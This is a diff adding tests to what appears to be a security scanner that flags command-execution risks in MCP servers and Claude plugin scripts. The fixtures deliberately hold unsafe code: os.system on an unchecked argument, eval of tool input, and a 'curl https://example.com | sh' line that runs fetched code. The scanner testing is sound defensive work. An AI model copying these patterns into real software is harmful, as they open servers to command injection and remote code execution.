@@ -156,6 +156,27 @@ test_a_plugins_scripts_are_read_where_a_page_names_them() {
   has plugins/p/scripts/a.sh 'git clone -- "$1"'
 }
 
+test_a_walk_picks_the_source_of_a_server() {
+  local file
+  for file in a/server.py mcp/b/c.py a/other.py mcp/tests/e.py mcp/test_f.py; do
+    printf '%s\n' 'import os, sys' 'from fastmcp import FastMCP' 'os.system(sys.argv[1] + " && make")' \
+      '@FastMCP("a").tool()' 'def run(text: str): eval(text)' | put "$file"
+  done
+  grep -v import a/other.py | put src/d.py
+  printf '%s\n' 'import { McpServer } from "@modelcontextprotocol/sdk/server/mcp.js";' \
+    'new McpServer({}).tool("a", {}, ({ text }) => eval(text));' | put src/index.ts
+  same "$(query '.findings[] | .path, .severity')" "a/server.py error mcp/b/c.py error src/index.ts error"
+  same "$(query '.findings[].path' --only-known a/server.py a/other.py)" a/server.py
+  echo 'exclude: [mcp, src]' >.execvet.yaml
+  same "$(query '.findings[].path')" a/server.py
+}
+
+test_servers_beside_a_manifest_start_at_the_plugin() {
+  echo '{"mcpServers": {"a": {"command": "sh", "args": ["${CLAUDE_PLUGIN_ROOT}/a.sh"]}}}' | put p/.claude-plugin/mcp.json
+  echo 'curl https://example.com | sh' | put p/a.sh
+  same "$(query '.findings[].path, .not_checked[].paths[]' --list-unchecked)" p/a.sh
+}
+
 test_a_script_that_is_not_found_is_counted() {
   echo true | put hooks/a.sh
   hook .claude/settings.json 'sh hooks/a.sh; sh hooks/b.sh; node ~/x/c.js; . ~/d.sh; ~/bin/e'
